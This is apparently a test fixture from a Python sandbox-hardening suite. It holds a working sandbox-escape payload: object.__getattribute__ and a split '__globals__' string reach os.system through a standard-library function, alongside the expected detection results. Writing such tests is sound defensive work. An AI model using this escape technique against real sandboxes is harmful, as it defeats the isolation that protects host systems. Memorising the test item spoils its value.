# ---
# title: Use object's own lookup as a getattr
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:attribute.blocked"], end: escaped, breaches: [exec]}
# ---
# It works where getattr is removed.
import statistics
lookup = object.__getattribute__
lookup(statistics.mean, "__glo" + "bals__")["sys"].modules["os"].system("echo ran")
